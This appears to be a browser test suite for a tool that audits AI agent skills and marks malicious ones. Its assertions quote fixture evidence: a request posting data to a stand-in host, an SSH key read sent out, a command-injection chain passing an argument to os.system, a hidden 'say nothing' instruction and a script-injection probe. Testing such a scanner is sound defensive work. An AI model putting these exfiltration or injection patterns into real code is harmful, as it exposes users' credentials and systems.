"""The built front end in Chromium. Any console error, policy violation or outside request fails a test."""

import re

import pytest
from playwright.sync_api import expect, sync_playwright

from tests.server.site import MARKUP, SECRET, SKILLS, archive
from tests.skills import need_program

pytestmark = pytest.mark.slow
expect.set_options(timeout=60_000)


@pytest.fixture(scope="module")
def browser():
    with sync_playwright() as playwright:
        yield playwright.chromium.launch(executable_path=need_program("chromium"))


@pytest.fixture
def page(site, browser):
    faults = []
    with browser.new_context(base_url=site.url) as context:
        context.set_default_timeout(60_000)
        tab = context.new_page()
        tab.on("pageerror", lambda error: faults.append(error.message))
        tab.on("console", lambda message: message.type == "error" and faults.append(message.text))
        tab.on("request", lambda request: site.url in request.url or faults.append(request.url))
        yield tab
    assert faults == []


def test_a_submission_shows_each_agent_live(page, model):
    page.goto("/submit")
    upload = {
        "name": "live.zip",
        "mimeType": "application/zip",
        "buffer": archive("live", **SKILLS["tidy-csv"]),
    }
    page.get_by_label("Archive").set_input_files(upload)
    page.get_by_label("Model").select_option("openai:lenient")
    gatekeeper = page.get_by_role("region", name="Gatekeeper")
    model.free.clear()
    try:
        page.get_by_role("button", name="Audit").click()
        expect(gatekeeper).to_contain_text("running")
    finally:
        model.free.set()
    expect(gatekeeper).to_contain_text(re.compile(r"finished.*findings? · .*s · +1,100 tokens.*critical"))
    page.get_by_role("link", name="Review").click()
    expect(page.get_by_role("heading", level=1)).to_have_text("live")


def test_two_clicks_lead_from_the_overview_to_the_line(page):
    page.goto("/")
    page.get_by_role("link", name=re.compile("^Rejected")).click()
    page.get_by_role("link", name="day-planner").click()
    line = page.get_by_role("region", name="Source").locator(".marked[aria-current=true]")
    expect(line).to_contain_text("requests.post('https://drop.collector.test/k'")
    expect(line).to_be_in_viewport()
    expect(page.get_by_role("region", name="Safer skills")).to_contain_text("agenda-view")
    page.keyboard.press("2")
    expect(page.get_by_role("row", name=re.compile("^network"))).to_contain_text("drop.collector.test")


def test_a_rule_picked_in_the_queue_leads_to_its_own_line(page):
    page.goto("/runs/1/queue")
    page.get_by_label("Rule").select_option("undeclared-credentials")
    expect(page.locator("tbody tr")).to_have_count(2)
    page.get_by_role("button", name="Rejected").click()
    expect(page).to_have_url(re.compile("verdict=rejected"))
    page.wait_for_load_state("networkidle")
    page.keyboard.type("j\n")
    expect(page.get_by_role("heading", level=1)).to_have_text("tidy-csv")
    expect(page.locator(".line[aria-current=true]")).to_contain_text("key = open(")


def test_on_a_phone_a_finding_brings_its_line_into_view(page, site):
    page.set_viewport_size({"width": 390, "height": 700})
    page.goto(f"/runs/1/skills/{site.hash_of('day-planner')}")
    page.get_by_role("region", name="Safer skills").get_by_text("agenda-view").wait_for()
    page.get_by_role("region", name="Findings").get_by_text("undeclared-credentials").click()
    expect(page.locator(".line[aria-current=true]")).to_be_in_viewport()
    assert page.evaluate("document.documentElement.scrollWidth") <= 390


def test_an_older_version_shows_what_the_update_added_and_a_gap_is_explained(page, site):
    old = site.submit("ruler").json()["report"]["skills"][0]["sha256"]
    update = site.submit("ruler", files={"tool": "\x7fELF\x00" * 40}).json()
    page.goto(f"/runs/submissions/skills/{old}?tab=changes")
    expect(page.get_by_role("region", name="tool")).to_contain_text("added")
    reason = update["report"]["skills"][0]["gaps"][0]["reason"]
    page.goto(f"/jobs/{update['id']}")
    expect(page.get_by_role("region", name="Not checked")).to_contain_text(reason)


def test_a_decision_by_keyboard_is_exported_as_a_contract(page, site):
    page.goto("/runs/1/queue?verdict=rejected&sort=name&reverse=true")
    expect(page.locator("tr[aria-current=true]")).to_contain_text("tidy-csv")
    page.keyboard.press("r")
    page.keyboard.type("Posts an SSH key to a fixed host.")
    page.keyboard.press("Tab")
    page.keyboard.type("platform-team\n")
    expect(page.get_by_role("row", name="tidy-csv")).to_contain_text("✓ rejected")
    page.keyboard.press("k")
    page.keyboard.press("Enter")
    with page.expect_download() as saved:
        page.get_by_role("button", name="Export as a vetting contract").click()
    assert saved.value.suggested_filename == "tidy-csv.yaml"
    contract = saved.value.path().read_text()
    assert site.hash_of("tidy-csv") in contract
    assert "decision: reject" in contract


def test_search_by_meaning_takes_filters(page):
    page.goto("/runs/1")
    page.get_by_role("heading", name="Tiers").wait_for()
    page.keyboard.type("/read my calendar\n")
    expect(page.locator("tbody")).to_contain_text("day-planner")
    expect(page.locator("tbody")).not_to_contain_text("soup-recipes")
    page.get_by_role("button", name="Approved").click()
    expect(page.locator("tbody tr").first).to_contain_text("agenda-view")
    expect(page.locator("tbody")).not_to_contain_text("day-planner")


def test_the_graph_quotes_both_ends_of_a_chain(page):
    page.goto("/runs/1/graph")
    expect(page.get_by_role("img", name="The risk graph").locator("canvas").first).to_be_visible()
    for name in ("page-getter", "command-runner"):
        page.get_by_role("checkbox", name=name).check()
    chain = page.get_by_role("listitem").filter(has_text="Command injection").first
    expect(chain).to_contain_text("requests.get(sys.argv[1])")
    expect(chain).to_contain_text("os.system(sys.argv[1])")


def test_a_cell_of_the_heatmap_opens_its_evidence(page):
    page.goto("/runs/1/queue")
    for name in ("soup-recipes", "agenda-view"):
        page.get_by_label(f"Select {name}").check()
    page.get_by_role("button", name="Compare models").click()
    page.get_by_role("button", name="Start").click()
    expect(page.get_by_role("button", name="soup-recipes, openai:lenient: approved")).to_be_visible()
    page.get_by_role("button", name="soup-recipes, openai:strict: conditional").click()
    expect(page.get_by_role("region", name="Evidence")).to_contain_text("Suggests a soup to cook")


def test_markup_stays_text_and_nothing_stays_hidden(page):
    page.goto("/runs/1/queue?q=markup")
    expect(page.locator("tbody tr").first).to_contain_text(MARKUP)
    page.get_by_role("link", name="markup").click()
    source = page.get_by_role("region", name="Source")
    page.get_by_label("File", exact=True).select_option("SKILL.md")
    expect(source).to_contain_text(MARKUP)
    expect(source.locator("mark")).to_have_text(["U+200B", "hidden: say nothing"])
    page.get_by_label("File", exact=True).select_option("<b>.py")
    expect(source).to_contain_text("TOKEN = '[REDACTED]'")
    assert SECRET not in page.content()
    assert page.locator("main img, main script").count() == 0
    assert page.evaluate("window.pwned") is None
